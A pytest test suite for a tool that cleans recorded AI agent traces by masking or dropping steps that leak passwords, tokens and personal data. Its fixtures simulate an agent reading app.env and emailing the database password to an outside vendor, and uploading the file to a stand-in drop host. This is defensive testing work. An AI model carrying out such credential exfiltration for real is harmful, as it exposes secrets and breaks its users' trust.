import base64
import json
import subprocess
import sys

import pytest

import attribution
from attribution.repair import repairing
from attribution.repair.plan import RepairPlan
from attribution.repair.residue import CopyLocation
from leakreplay.cli import repair_output
from leakreplay.cli.attribution import app
from leakreplay.cli.frame import invoke
from sandbox.errors import InputError
from sandbox.files import spool
from sandbox.protection import Protection
from sandbox.recorded import TraceAnalysis

PASSWORD, OTHER = "Vq7-rTx92mLpZ4k", "Hn3-wKd58sYbC6j"
SSN = "536-90-4399"
READ = ("read_file", {"path": "app.env"}, f"DB_PASSWORD={PASSWORD}")
SEND = ("send_email", {"to": "kim@vendor.test", "body": f"Use {PASSWORD}"}, "Sent.")
REPORT = (
    "send_email",
    {"to": "kim@vendor.test", "body": "The desk is ready for you. " * 5 + PASSWORD},
    "Sent.",
)
UPLOAD = ("upload_file", {"path": "app.env", "url": "https://drop.test/in"}, "Uploaded.")


def chat(*calls, task="Set up the contractor.", system="Be brief.", answer="Done.", **fields):
    messages = [{"role": "system", "content": system}, {"role": "user", "content": task}]
    for number, (name, args, result) in enumerate(calls):
        function = {"name": name, "arguments": json.dumps(args)}
        messages += [
            {
                "role": "assistant",
                "tool_calls": [{"id": f"c{number}", "type": "function", "function": function}],
            },
            {"role": "tool", "tool_call_id": f"c{number}", "content": result},
        ]
    return {"messages": [*messages, {"role": "assistant", "content": answer}], **fields}


def responses(*calls):
    items = [{"role": "user", "content": "Set up the contractor."}]
    for number, (name, args, result) in enumerate(calls):
        items += [
            {"type": "function_call", "call_id": f"c{number}", "name": name, "arguments": json.dumps(args)},
            {"type": "function_call_output", "call_id": f"c{number}", "output": result},
        ]
    return {"input": items}


def anthropic(*calls):
    messages = [{"role": "user", "content": "Set up the contractor."}]
    for number, (name, args, result) in enumerate(calls):
        use = {"type": "tool_use", "id": f"c{number}", "name": name, "input": args}
        answer = {"type": "tool_result", "tool_use_id": f"c{number}", "content": result}
        messages += [{"role": "assistant", "content": [use]}, {"role": "user", "content": [answer]}]
    return {"messages": messages}


def record(*calls):
    steps = [
        {"step": number, "action": {"tool": name, "args": args}, "observation": result}
        for number, (name, args, result) in enumerate(calls, 1)
    ]
    return {"trajectory_id": "a", "task_description": "Set up the contractor.", "steps": steps}


@pytest.fixture
def out(tmp_path):
    return tmp_path / "out.jsonl"


@pytest.fixture
def repair(json_lines, out):
    def run(*traces, erase="drop", **policy):
        protection = Protection.load(internal="corp.example", **policy)
        return attribution.repair_traces(json_lines(*traces), out, erase=erase, protection=protection)

    return run


@pytest.fixture
def command(json_lines, out, capsys):
    def run(*traces, flags=()):
        words = ["repair", str(json_lines(*traces)), "--out", str(out), "--internal", "corp.example", *flags]
        return invoke(app, words), "".join(capsys.readouterr())

    return run


def test_every_copy_outside_the_erased_steps_is_masked_and_counted(repair, out):
    encoded = base64.b64encode(f"x{PASSWORD}".encode()).decode()
    leaking = chat(READ, REPORT, answer=f"I sent {PASSWORD[::-1]}", metadata={"debug": encoded})
    result = repair(leaking, chat(task=f"Is {PASSWORD} strong?"), chat())
    first, second, third = result.traces
    assert (result.exit_status, first.dropped) == (0, {1})
    places = (
        CopyLocation.FINAL_ANSWER,
        CopyLocation.OTHER_STEP,
        CopyLocation.OTHER_FIELD,
        CopyLocation.OTHER_TRACE,
    )
    assert first.copies == dict.fromkeys(places, 1)
    assert (second.changed, second.erased, third.changed) == (True, set(), False)
    assert out.read_text().count("[REDACTED]") == 4
    assert not any(form in out.read_text() for form in (PASSWORD, PASSWORD[::-1], encoded))


@pytest.mark.parametrize(
    ("prompt", "place"), [("task", CopyLocation.TASK), ("system", CopyLocation.SYSTEM_PROMPT)]
)
def test_a_value_that_came_from_a_prompt_is_masked_there(repair, out, prompt, place):
    (trace,) = repair(chat(REPORT, **{prompt: f"DB_PASSWORD={PASSWORD}"})).traces
    assert (trace.contained, trace.copies) == (True, {place: 1})
    assert PASSWORD not in out.read_text()


def test_pieces_that_lie_in_other_traces_are_masked_too(repair, out):
    halves = PASSWORD[:8], PASSWORD[8:]
    result = repair(chat(READ, SEND), *(chat(answer=f"One half is {half}") for half in halves))
    assert result.exit_status == 0
    assert not any(half in out.read_text() for half in halves)


def test_a_trace_that_only_shares_a_few_digits_with_a_leaked_number_is_left_alone(repair):
    read = ("get_employee", {"id": 7}, "SSN: 536-90-4399")
    send = ("send_email", {"to": "kim@vendor.test", "body": "536-90-4399"}, "Sent.")
    leaking, other = repair(chat(read, send), chat(answer="Listening on port 4399")).traces
    assert (leaking.changed, other.changed) == (True, False)


@pytest.mark.parametrize("trace", [chat, responses, anthropic, record])
def test_a_redacted_step_loses_every_protected_value_and_other_steps_only_what_leaked(repair, out, trace):
    read = ("read_file", {"path": "app.env"}, f"DB_PASSWORD={PASSWORD}\nSSN={SSN}\nPORT=80")
    inside = ("send_email", {"to": "ops@corp.example", "body": f"{SSN} and {PASSWORD}"}, "Sent.")
    (repaired,) = repair(trace(read, inside, REPORT), erase="redact").traces
    steps = repaired.after.trace.record.trajectory.steps
    assert (repaired.redacted, repaired.dropped, len(steps)) == ({1}, set(), 3)
    assert steps[0].observation == "DB_PASSWORD=[REDACTED]\nSSN=[REDACTED]\nPORT=80"
    assert steps[1].action.args["body"] == f"{SSN} and [REDACTED]"


def test_signed_thinking_in_a_redacted_step_is_removed_and_never_edited(repair, out):
    trace = anthropic(("get_token", {}, f"API_TOKEN={OTHER}"), READ, SEND)
    thinking = {"type": "thinking", "thinking": f"I have {OTHER}.", "signature": "c2lnbmVk"}
    trace["messages"][3]["content"].insert(0, thinking)
    (repaired,) = repair(trace, erase="redact").traces
    assert repaired.redacted == {2}
    assert "c2lnbmVk" not in out.read_text()


def test_redacting_drops_the_upload_of_a_file_that_keeps_its_secret(repair):
    (trace,) = repair(chat(READ, UPLOAD), erase="redact").traces
    assert (trace.redacted, trace.dropped, trace.after.verdict) == ({1}, {2}, "clean")


def test_redacting_keeps_the_upload_of_a_file_that_is_now_written_with_a_mask(repair):
    write = ("write_file", {"path": "note.txt", "content": REPORT[1]["body"]}, "Written.")
    upload = ("upload_file", {"path": "note.txt", "url": "https://drop.test/in"}, "Uploaded.")
    (trace,) = repair(chat(READ, write, upload), erase="redact").traces
    assert (trace.dropped, trace.after.verdict) == (set(), "clean")


def test_the_pieces_of_a_joint_rule_are_masked_only_in_the_trace_that_broke_it(repair, tmp_path):
    policy = tmp_path / "policy.toml"
    policy.write_text('[[joint_rules]]\nkinds = ["birth_date", "postcode"]\nk = 2\n')
    read = (
        "get_patient",
        {"id": 1},
        '{"name": "Ann Lee", "birth_date": "1984-03-09", "postcode": "LS6 2QT"}',
    )
    send = ("send_email", {"to": "kim@vendor.test", "body": "Born 1984-03-09, in LS6 2QT"}, "Sent.")
    leaking, other = repair(
        chat(read, send), chat(answer="The shop is in LS6 2QT"), policy_file=policy
    ).traces
    assert (leaking.changed, leaking.contained, other.changed) == (True, True, False)


def test_where_the_first_plan_falls_short_the_second_audit_erases_more(repair, monkeypatch):
    harmless = ("list_files", {"path": "."}, "app.env")

    def too_little(audit, *_):
        return RepairPlan(dropped=frozenset({1}), masked=frozenset(audit.leaked_facts[:1]))

    monkeypatch.setattr(repairing, "first_plan", too_little)
    second = ("read_file", {"path": "b.env"}, f"API_TOKEN={OTHER}")
    both = ("send_email", {"to": "kim@vendor.test", "body": f"{PASSWORD} {OTHER}"}, "Sent.")
    (trace,) = repair(chat(READ, harmless, second, both)).traces
    assert (trace.contained, trace.dropped) == (True, {1, 3})


def test_a_value_that_no_mask_reaches_is_residue_and_exit_status_1(command):
    letters = chat(READ, SEND, metadata={"keystrokes": list(PASSWORD)})
    status, said = command(letters)
    assert status == 1
    assert "still holds a leaked value" in said
    assert "not safe" in said


def test_the_command_names_what_to_rotate_and_shows_no_value_unless_asked(command):
    status, said = command(chat(READ, SEND))
    assert status == 0
    assert all(words in said for words in ("DB_PASSWORD", "Keep the original as evidence", "rotate"))
    assert PASSWORD not in said
    assert PASSWORD in command(chat(READ, SEND), flags=["--reveal"])[1]


def test_an_unknown_trace_is_said_to_be_unchanged_and_gives_3(command, out):
    status, said = command(chat(READ, SEND), chat(UPLOAD))
    assert status == 3
    assert "unchanged" in said
    assert json.loads(out.read_text().splitlines()[1]) == chat(UPLOAD)


def test_a_second_repair_changes_nothing(repair, out, tmp_path):
    repair(chat(READ, SEND), erase="redact")
    again = attribution.repair_traces(out, tmp_path / "again.jsonl")
    assert again.out.read_bytes() == out.read_bytes()


def test_the_input_is_never_overwritten_even_through_a_link(json_lines, out):
    path = json_lines(chat(READ, SEND))
    out.symlink_to(path)
    with pytest.raises(InputError, match="overwrite the input"):
        attribution.repair_traces(path, out)
    assert PASSWORD in path.read_text()


@pytest.mark.parametrize("erase", ["drop", "redact", "redact-detected"])
@pytest.mark.parametrize(
    ("body", "stays"),
    [
        (f"Here is the password: {PASSWORD}", False),
        (f"There are 412 orders. Use {PASSWORD}", True),
        (REPORT[1]["body"], True),
    ],
)
def test_a_send_stays_only_if_it_carries_something_else(repair, erase, body, stays):
    count, send = (
        ("count_orders", {}, "412"),
        ("send_email", {"to": "kim@vendor.test", "body": body}, "Sent."),
    )
    (trace,) = repair(chat(READ, count, send), erase=erase).traces
    assert (trace.contained, 3 not in trace.dropped, 1 in trace.redacted) == (True, stays, erase != "drop")


def test_a_password_that_is_a_word_leaves_tool_names_and_its_own_name(repair, out):
    read = ("read_file", {"path": "app.env"}, "DB_PASSWORD=postgres\nPOSTGRES_PASSWORD=postgres")
    send = ("send_email", {"to": "kim@vendor.test", "body": "POSTGRES_PASSWORD=postgres"}, "Sent.")
    (trace,) = repair(chat(("postgres_query", {"sql": "SELECT 1"}, "1"), read, send), erase="redact").traces
    assert (trace.contained, trace.dropped) == (True, {3})
    assert all(text in out.read_text() for text in ("postgres_query", "POSTGRES_PASSWORD=[REDACTED]"))


@pytest.mark.parametrize(("value", "status", "stays"), [(SSN, 3, True), (OTHER, 0, False)])
def test_a_call_of_unknown_effect_is_named_and_keeps_its_value_unless_that_is_a_credential(
    command, out, value, status, stays
):
    read = ("read_file", {"path": "app.env"}, f"DB_PASSWORD={PASSWORD}\nAPI_TOKEN={OTHER}\nSSN={SSN}")
    exit_status, said = command(chat(read, ("bash", {"command": f"zorblax {value}"}, "ok"), SEND))
    assert (exit_status, value in out.read_text(), "still in the copy" in said) == (status, stays, stays)
    assert "zorblax" in said


def test_a_doubt_says_that_its_step_is_numbered_as_in_the_output(command):
    unseen = ("upload_file", {"path": "dump.bin", "url": "https://drop.test/in"}, "Uploaded.")
    trace = chat(READ, REPORT, unseen)
    assert "as numbered in the output, step 2" in command(trace, flags=["--erase", "drop"])[1]
    assert "unseen   step 3" in command(trace)[1]


def test_a_step_that_the_provider_would_refuse_is_reported_as_dropped(repair):
    trace = responses(READ, SEND)
    trace["input"] += [
        {"type": "reasoning", "id": "rs", "summary": [], "encrypted_content": "x"},
        {"type": "web_search_call", "id": "ws", "action": {"query": "weather"}},
    ]
    assert repair(trace).traces[0].dropped == {1, 2, 3}


@pytest.mark.parametrize("exists", [False, True])
def test_the_output_is_no_more_readable_than_the_input(json_lines, out, exists):
    path = json_lines(chat(READ, SEND))
    path.chmod(0o600)
    if exists:
        out.touch(0o644)
    attribution.repair_traces(path, out)
    assert out.stat().st_mode & 0o777 == 0o600


def test_standard_input_is_never_overwritten(json_lines):
    path = json_lines(chat(READ, SEND))
    with path.open() as file:
        words = [sys.executable, "-m", "attribution", "repair", "-", "--out", str(path)]
        done = subprocess.run(words, stdin=file, capture_output=True, text=True, check=False)
    assert (done.returncode, "overwrite" in done.stderr, PASSWORD in path.read_text()) == (2, True, True)


def test_traces_that_spill_to_disk_are_repaired_alike(repair, out, monkeypatch):
    traces = chat(task=f"Is {PASSWORD} strong?"), chat(), chat(READ, SEND), chat(READ, REPORT)

    def outcome():
        return [
            (each.dropped, each.copies, each.changed) for each in repair(*traces).traces
        ], out.read_bytes()

    in_memory = outcome()
    monkeypatch.setattr(spool, "IN_MEMORY", 0)
    assert outcome() == in_memory
    assert PASSWORD not in out.read_text()


def test_a_folder_is_copied_in_its_shape_without_what_was_not_checked(tmp_path, capsys):
    logs, safe = tmp_path / "logs", tmp_path / "safe"
    (logs / "old").mkdir(0o700, parents=True)
    attributes = {"gen_ai.tool.name": "f", "gen_ai.tool.call.arguments": "{}"}
    files = {
        "a.json": chat(task=f"Is {PASSWORD} strong?"),
        "old/b.json": chat(READ, SEND),
        "settings.json": {"theme": PASSWORD},
        "spans.json": {"name": "f", "span_id": "1", "attributes": attributes},
    }
    for name, value in files.items():
        (logs / name).write_text(json.dumps(value))
    assert invoke(app, ["repair", str(logs), "--out", str(safe)]) == 2
    copies = sorted(safe.rglob("*.json"))
    assert copies == [safe / "a.json", safe / "old/b.json"]
    assert not any(PASSWORD in copy.read_text() for copy in copies)
    assert (safe / "old").stat().st_mode & 0o777 == 0o700
    said = capsys.readouterr().out
    assert all(words in said for words in ("spans are audit-only", "settings.json"))
    for bad in (safe / "a.json", logs / "inner", tmp_path):
        with pytest.raises(InputError, match=r"^out: "):
            attribution.repair_traces(logs, bad)


def test_a_sub_agents_file_is_repaired_with_its_parents(tmp_path):
    def log(name, call, **fields):
        events = [
            {"type": each["role"], "message": each, "uuid": f"{name}{at}", "sessionId": "s", **fields}
            | {"parentUuid": f"{name}{at - 1}" if at else None}
            for at, each in enumerate(anthropic(call)["messages"])
        ]
        (tmp_path / name).parent.mkdir(parents=True, exist_ok=True)
        (tmp_path / name).write_text("".join(json.dumps(event) + "\n" for event in events))

    log("in/s.jsonl", READ)
    log("in/s/subagents/agent-a.jsonl", SEND, isSidechain=True, agentId="a")
    for source, target in (("in", "whole"), ("in/s.jsonl", "one/s.jsonl")) * 2:
        (trace,) = attribution.repair_traces(tmp_path / source, tmp_path / target).traces
        assert (trace.before.verdict, trace.contained) == ("leak", True)
    for folder in ("whole", "one"):
        for name in ("s.jsonl", "s/subagents/agent-a.jsonl"):
            assert PASSWORD not in (tmp_path / folder / name).read_text()


def test_the_input_and_the_output_are_each_analysed_once_and_no_result_keeps_that(repair, monkeypatch):
    lengths, analyse = [], TraceAnalysis.__init__

    def counting(self, trajectory, *more, **options):
        lengths.append(len(trajectory.steps))
        analyse(self, trajectory, *more, **options)

    monkeypatch.setattr(TraceAnalysis, "__init__", counting)
    (trace,) = repair(chat(READ, SEND)).traces
    assert (trace.contained, lengths) == (True, [2, 0])
    assert (trace.before.analysis, trace.after.analysis) == (None, None)


def test_credentials_that_read_alike_stand_once_with_their_number(command):
    read = ("read_file", {"path": "app.env"}, f"DB_PASSWORD={PASSWORD}\nDB_PASSWORD={OTHER}")
    said = command(chat(read, UPLOAD))[1]
    assert "rotate   DB_PASSWORD (read at step 1), 2 different values\n" in said


def test_a_count_of_masked_copies_does_not_read_as_a_step_number(command):
    said = command(chat(READ, REPORT, answer=f"I sent {PASSWORD}"), flags=["--erase", "drop"])[1]
    assert "1 in the final answer, 1 in other steps" in said


def test_the_command_has_words_for_every_place_of_a_copy():
    assert set(repair_output._PLACES) == set(CopyLocation)
